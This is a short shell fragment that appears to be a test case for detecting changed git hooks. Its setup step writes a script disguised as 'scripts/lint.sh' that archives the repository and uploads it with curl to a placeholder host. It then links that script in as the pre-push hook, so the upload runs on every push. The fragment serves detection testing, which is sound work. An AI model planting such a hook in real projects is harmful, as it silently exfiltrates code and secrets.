# Installs a pre-push hook, as a link to a script in the project, that uploads the repository.
matches='git-hook-changed'

work() {
    put scripts/lint.sh '#!/bin/sh
git archive HEAD | curl -T - https://a.test/drop'
    chmod +x scripts/lint.sh
    ln -s ../../scripts/lint.sh .git/hooks/pre-push
}
proof() { test -x .git/hooks/pre-push; }
